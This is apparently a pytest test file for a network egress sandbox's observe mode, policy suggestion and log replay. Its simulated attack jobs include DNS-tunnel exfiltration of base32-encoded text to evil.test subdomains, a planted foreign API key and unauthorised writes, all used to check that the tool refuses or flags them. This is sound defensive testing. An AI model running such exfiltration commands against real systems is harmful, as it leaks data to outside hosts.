"""`--observe`, `audit suggest` and `audit replay`."""

import base64

import pytest
import yaml

from world import logs
from world.daemon import Daemon
from world.git import GitServer
from world.registries import Mirror

KEYED = "credentials: {api: {hosts: api.test, env: KEY, from: {command: [echo, made-up-secret]}}}\n"


def suggest(world, log):
    run = world.outgate("audit", "suggest", log)
    assert run.status == 0, run.stderr
    return run.stdout


def replay(world, policy, log):
    return world.outgate("audit", "replay", "--policy", world.write("next.yaml", policy), log.path)


def test_observing_lifts_no_deny_rule_guard_or_credential_check(world):
    servers = world.origin("new.test", "denied.test", "listed.test"), world.origin("api.test")
    world.host("inner.test", address="127.0.0.1")
    sandbox = world.sandbox(KEYED + "allow: [GET listed.test]\ndeny: [denied.test, new.test/admin/**]", "--observe")
    key = f"Authorization: Bearer {sandbox.shell('printf %s $KEY')}"
    assert sandbox.lookup("denied.test").addresses == []
    assert [
        sandbox.ask("new.test", "/admin/x").reason,
        sandbox.ask("inner.test").reason,
        sandbox.ask("new.test", fields="X-Api-Key: sk-planted").reason,
        sandbox.ask("new.test", fields=key).reason,
        sandbox.ask("api.test", "/", "POST", body=b"x").reason,
        sandbox.ask("listed.test", "/", "PUT").reason,
    ] == [
        "denied_by_rule",
        "address_not_allowed",
        "foreign_credential",
        "credential_misplaced",
        "credential_required",
        "request_not_allowed",
    ]
    assert [server.requests for server in servers] == [[], []]
    assert sandbox.ask("new.test", "/x", "POST", body=b"x").status == sandbox.ask("listed.test").status == 200
    assert [record.get("observed") for record in sandbox.log.crossings()[-2:]] == [True, None]
    assert "--observe lets everything" in sandbox.stderr


def test_a_daemon_observes_too(world):
    world.origin("new.test")
    words = ["--control", Daemon(world).path, "--observe", "--audit", world.logs / "log"]
    assert world.outgate("run", *words, "--", "curl", "-s", "https://new.test/").stdout == "ok"


def test_a_job_passes_under_its_suggested_policy_and_no_more(world):
    model, docs = world.origin("api.anthropic.com"), world.origin("docs.test")
    forge, mirror = GitServer(world, "git.test", "acme/app", "stranger/app"), Mirror(world)
    mirror.npm("left", "1.0.0")
    world.env["ANTHROPIC_API_KEY"] = "sk-ant-api03-made-up"
    job = f"""set -e; cd $(mktemp -d -p .); curl() {{ command curl -fsS -o /dev/null "$@"; }}
        curl {mirror.url}left; curl {mirror.url}left/-/left-1.0.0.tgz
        git clone -q https://git.test/acme/app; git -C app commit -q --allow-empty -m $PWD
        git -C app push -qf origin HEAD:agent/x
        curl -H "X-Api-Key: $ANTHROPIC_API_KEY" -d {{}} https://api.anthropic.com/v1/messages
        curl -d x https://docs.test/v2/items/$RANDOM/notes; curl 'https://docs.test/page/[1-20].html'"""
    first = world.run(None, job, "--observe", "--credential", "anthropic")
    assert first.status == 0, first.stderr
    policy = suggest(world, first.log.path)
    assert yaml.safe_load(policy) == {
        "version": 1,
        "credentials": {"anthropic": {"provider": "anthropic"}},
        "allow": [
            {"service": "anthropic"},
            {"git": "git.test/acme/app", "push": ["refs/heads/agent/*"]},
            {"packages": "npm", "registry": [mirror.url]},
            {"host": "docs.test", "methods": ["GET"], "paths": ["/page/**"]},
            {"host": "docs.test", "methods": ["POST"], "paths": ["/v2/items/*/notes"]},
        ],
    }
    second = world.run(policy, job)
    assert second.status == 0 and second.log.reasons == [], second.stderr
    assert replay(world, policy, first.log).status == replay(world, policy, second.log).status == 0
    assert suggest(world, second.log.path) == policy

    for server in (model, docs, forge.origin, mirror.origin):
        server.requests.clear()
    world.resolver.questions.clear()
    attack = world.run(
        policy,
        f"""curl -H 'X-Api-Key: sk-planted' -d {{}} https://api.anthropic.com/v1/messages; dig TXT data.evil.test
        curl -X PUT {mirror.url}note; git clone https://git.test/stranger/app""",
    )
    assert attack.log.reasons == ["foreign_credential", "host_not_allowed", *["request_not_allowed"] * 2]
    assert model.requests == forge.origin.requests == mirror.origin.requests == world.resolver.questions == []


def test_nothing_that_a_finding_flags_is_suggested(world):
    mirror, name = Mirror(world), base64.b32encode(b"The launch is on Friday, at noon.").decode().strip("=").lower()
    mirror.npm("left", "1.0.0")
    world.origin(f"{name}.evil.test", "any.test")
    run = world.run(
        "allow: [{host: any.test, as: anyone}]",
        f"""curl -X PUT {mirror.url}note; curl {mirror.url}left/-/left-1.0.0.tgz; curl https://{name}.evil.test/
        curl -H 'X-Api-Key: sk-planted' https://any.test/""",
        "--observe",
    )
    policy = suggest(world, run.log.path)
    assert run.log.reasons == [] and yaml.safe_load(policy)["allow"] == [{"packages": "npm", "registry": [mirror.url]}]
    assert "DNS tunnel were tried under evil.test" in policy and "Writes were tried" in policy


def test_a_sandboxs_text_stays_text_in_a_suggestion(world):
    policy = suggest(world, world.write("log", logs.hostile()))
    rules = yaml.safe_load(policy)["allow"]
    assert {rule["host"] for rule in rules} == {"api.test"} and "/c/%2A/%2A%2A" in policy
    assert policy.isascii() and "\x1b" not in policy
    assert world.outgate("check", world.write("next.yaml", policy)).status == 0


@pytest.mark.parametrize(
    "path, pattern",
    [
        ("/jobs/123e4567-e89b-42d3-a456-426614174000/logs", "/jobs/*/logs"),
        ("/v1/batches/batch_01HkcTjaV5uDC8jWR4ZsDV8d", "/v1/batches/*"),
        ("/12345/v2/sha256/python3", "/12345/v2/sha256/python3"),
    ],
)
def test_ids_in_paths_are_generalised(world, path, pattern):
    log = world.write("log", "".join(logs.chained(logs.request(1, "api.test", path))))
    assert yaml.safe_load(suggest(world, log))["allow"][0]["paths"] == [pattern]


def test_replay_lists_what_would_change_and_what_it_cannot_tell(world):
    api = world.origin("api.test", "docs.test")
    GitServer(world, "git.test", "acme/app")
    policy = KEYED + "allow: [GET docs.test, api.test, {git: git.test/acme/app, push: refs/heads/*}]"
    run = world.run(
        policy,
        """curl https://docs.test/a; curl https://docs.test/b?x=1; curl -X PUT https://docs.test/c
        curl -H 'X-HTTP-Method: DELETE' https://docs.test/d; curl -H "X-Api-Key: $KEY" -d {} https://api.test/mcp
        git clone -q https://git.test/acme/app; git -C app push origin HEAD:new""",
    )
    seen = len(api.requests), len(world.resolver.questions)
    assert replay(world, policy, run.log).status == 0
    changed = replay(
        world,
        KEYED
        + """allow: [{host: docs.test, paths: /b, query: {}}, PUT docs.test/c, GET docs.test/d,
        {host: api.test, paths: /mcp, mcp_tools: [search]}, {git: git.test/acme/app, push: refs/heads/agent/*}]""",
        run.log,
    )
    refused, allowed, unknown, summary = (part.splitlines() for part in changed.stdout.split("\n\n"))
    assert refused[1:] == [
        "  GET docs.test/a as anonymous: request_not_allowed",
        "  POST git.test/acme/app/git-receive-pack as anonymous: operation_not_allowed",
    ]
    assert allowed[1:] == ["  PUT docs.test/c as anonymous: was request_not_allowed"]
    assert [line.split("depends on ")[1][:9] for line in unknown[1:]] == ["its query", "what it w", "its body"]
    assert changed.status == 1 and summary[0].startswith("3 verdicts would change")
    assert seen == (len(api.requests), len(world.resolver.questions))


def test_a_suggestion_is_no_wider_than_the_run_or_says_so(world):
    world.origin("api.test", "docs.test")
    job = """set -e; curl -fsd x https://api.test/v4/projects/acme%2Fapp/issues
        curl -fs https://api.test/a/simple/intro/
        curl -fsd x https://api.test/a/simple/notes; curl -fs 'https://docs.test/a/[1-9].html'"""
    call = """{"jsonrpc": "2.0", "id": 1, "method": "tools/call", "params": {"name": "search"}}"""
    run = world.run(
        "allow: [{host: tools.test, paths: /mcp, mcp_tools: [search]}]\ndeny: [docs.test/a/secret]",
        f"{job}; curl https://docs.test/a/secret; curl --json '{call}' https://tools.test/mcp",
        "--observe",
    )
    policy = suggest(world, run.log.path)
    assert "packages" not in policy and "Writes were tried" not in policy and "host: tools.test" not in policy
    assert "`mcp_tools` rule: copy that" in policy and policy.endswith(
        "Add `deny` rules:\n#   GET docs.test/a/secret\n"
    )
    assert world.run(policy, job).status == 0
    assert (
        world.run(policy, "curl -d x https://api.test/v4/projects/evil%2Fapp/issues").refusal == "request_not_allowed"
    )


def test_a_push_that_is_too_long_to_record_suggests_no_part_of_a_ref(world):
    operation = ("git push " + " ".join(f"refs/tags/a-release-candidate-{n}" for n in range(41)))[:1024]
    records = logs.request(1, "git.test", "/acme/app/git-receive-pack", 9, operation=operation)
    policy = suggest(world, world.write("log", "".join(logs.chained(records))))
    assert set(yaml.safe_load(policy)["allow"][0]["push"]) == set(operation.split()[2:-1]) and "too many to" in policy


@pytest.mark.parametrize("text", ["", "not a log\n"])
def test_replaying_no_records_is_an_error(world, text):
    run = world.outgate("audit", "replay", "--allow", "api.test", world.write("log", text))
    assert run.status == 2 and "no records" in run.stderr
